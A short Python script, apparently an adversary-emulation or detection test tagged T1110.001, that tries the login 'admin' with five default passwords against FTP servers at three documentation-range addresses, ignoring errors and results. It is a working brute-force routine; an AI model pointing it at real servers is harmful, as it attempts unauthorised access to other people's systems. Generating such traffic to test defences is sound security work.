#!/usr/bin/env python3
# T1110.001 a few default passwords tried on FTP servers.
import contextlib
import ftplib
import os
import sys

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

for host in ("203.0.113.21", "203.0.113.22", "203.0.113.23"):
    for word in ("admin", "123456", "password", "root", "guest"):
        with contextlib.suppress(*ftplib.all_errors), ftplib.FTP(host, timeout=1) as ftp:
            ftp.login("admin", word)
